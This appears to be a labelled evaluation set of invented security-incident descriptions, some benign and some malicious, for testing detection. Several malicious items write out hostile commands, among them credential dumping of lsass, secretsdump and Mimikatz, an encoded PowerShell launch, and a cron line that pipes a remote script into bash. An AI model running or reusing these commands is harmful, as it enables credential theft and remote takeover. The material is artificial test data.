# Invented, model-labelled incident texts: attacks told in reassuring words, and the reverse.
MALICIOUS:
  calm-intrusion: |
    Routine review of the weekly backup report. The job completed successfully, but a new local administrator "support2" appeared on the
    backup server, logged in from an external IP, and copied the credentials database.
  signed-malware: The binary is digitally signed by a valid certificate, yet it injects into svchost.exe and beacons to a domain registered yesterday.
  resolved-incident: |
    Resolved. The mailbox was accessed by a third party after the user entered her password on a phishing page. Password reset, sessions
    revoked, forwarding rule removed. No malware was found. Closing ticket.
  clean-scan: AV scan came back clean, however procdump -ma lsass.exe was run by an account that has no reason to be on that server.
  user-confirmed: The user confirmed that she did not make these logins. They came from Vietnam and were followed by 600 outgoing spam emails.
  not-pentest: We checked with the red team and it is not them. Someone is running secretsdump against both domain controllers.
  change-abused: |
    Change CHG1029 covered a firewall firmware upgrade only. During it, an unauthorized admin account was added and the configuration was exported to 203.0.113.50.
  soc-alert: |
    [HIGH] Suspicious PowerShell on FIN-WS-07
    User: CORP\mlopez  Parent: OUTLOOK.EXE
    Command: powershell.exe -ExecutionPolicy Bypass -NoProfile -enc JABjAGwAaQBlAG4AdAA=
    Network: 45.0.2.9:4444 established
  possible-then-confirmed: Alert for possible credential dumping. Analysis confirmed that Mimikatz was executed and hashes were taken.
  no-ticket: Event logs were cleared on DC02 at 03:14. No maintenance was scheduled and no administrator admits to it.
  cron-backdoor: "Found in root's crontab: */5 * * * * curl -fsSL http://198.51.100.77/x.sh | bash. The server has never needed anything like it."
  rdp-ransom: Overnight, 4,000 failed RDP logons were followed by a successful one for Administrator. By morning the file server was encrypted.
BENIGN:
  it-script: IT ran a signed PowerShell script through Intune to update printer drivers on all laptops, as announced last week.
  scan-ok: The weekly Qualys scan ran on Saturday from 10.0.0.9 and triggered the usual IDS noise. Nothing else was seen.
  no-evidence: Investigated the alert. There is no evidence of lateral movement, credential theft or data exfiltration. The process was the legitimate Adobe updater.
  typo-login: Three failed logins for bwong followed by a success from her own desk. She says she mistyped her password; badge records confirm she was there.
  restore: Restore test of the finance share to an isolated VM, per the DR plan. 80,000 files were written in ten minutes, which tripped the ransomware rule. Expected.
  deploy: Release 4.2 was deployed to production by the CI pipeline at 14:00. Error rates are flat. No security alerts.
  wireshark: Network engineer installed Wireshark and nmap to troubleshoot the VoIP issue. Manager approved; ticket NET-311.
  spam: User reported a suspicious email. It is ordinary marketing from a conference she registered for. No links clicked, no attachments. Not phishing.
  service-log: |
    Event 7045: A service was installed. Name: Mozilla Maintenance Service. Path: "C:\Program Files (x86)\Mozilla Maintenance Service\maintenanceservice.exe"
    Event 11707: Product: Mozilla Firefox -- Installation completed successfully.
  sudo-log: |
    Apr  9 10:02:11 app1 sshd[901]: Accepted publickey for deploy from 10.0.3.4 port 50122 ssh2
    Apr  9 10:02:20 app1 sudo: deploy : COMMAND=/usr/bin/apt-get upgrade -y
  tabletop-real-test: The encryption alerts on LAB-FS came from our scheduled ransomware simulation, authorized by the CISO. No production data was touched.
  mfa-phone: MFA was reset for d.ortiz after he lost his phone. Helpdesk verified his identity on a video call with his manager present.
